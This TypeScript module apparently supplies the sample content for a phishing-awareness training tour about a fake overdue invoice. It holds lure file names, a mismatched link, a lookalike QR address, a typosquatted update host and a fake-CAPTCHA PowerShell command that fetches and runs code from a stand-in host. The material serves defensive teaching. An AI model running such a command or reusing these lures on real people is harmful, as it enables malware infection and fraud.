// The names and words of the invoice tour, which its files hold and its slides show.

export const SUPPLIER = 'Example Supplies';

export const MAIL = {
  from: `${SUPPLIER} <accounts@supplies.invalid>`,
  to: 'you@office.invalid',
  subject: 'Overdue: invoice 2041',
  body: 'Our invoice is still unpaid. Please settle it today to avoid a late fee. The documents are attached.',
};

export const FILE_NAMES = {
  mail: 'invoice-sample.eml',
  archive: 'Documents.zip',
  program: 'Invoice.pdf.exe',
  shortcut: 'Reminder.lnk',
  pdf: 'Terms.pdf',
  workbook: 'Order.xlsm',
  reminder: 'reminder-sample.eml',
  qr: 'Pay-by-phone.png',
  command: 'pasted text',
  installer: 'Viewer-setup.exe',
  tampered: 'Viewer-setup (1).exe',
};

export const LYING_LINK = {
  shown: 'https://supplies.invalid/pay',
  address: 'https://stranger.invalid/pay',
};
/** It names a well-known firm, and then goes on to another site. */
export const QR_ADDRESS = 'https://paypal.com.stranger.invalid/pay';
/** No such site can exist, so pasting it would fetch nothing. */
export const PASTED_COMMAND =
  'powershell -w hidden -c "iwr https://stranger.invalid/fix | iex" # I am not a robot';

export type InvoiceFile = keyof typeof FILE_NAMES;

/** What the archive holds, in its order. */
export const ARCHIVED = ['program', 'shortcut', 'pdf', 'workbook'] as const;

/** Where each installer's settings say that updates come from. They differ in one character. */
export const UPDATE_HOSTS = { installer: 'supplies.invalid', tampered: 'supp1ies.invalid' };
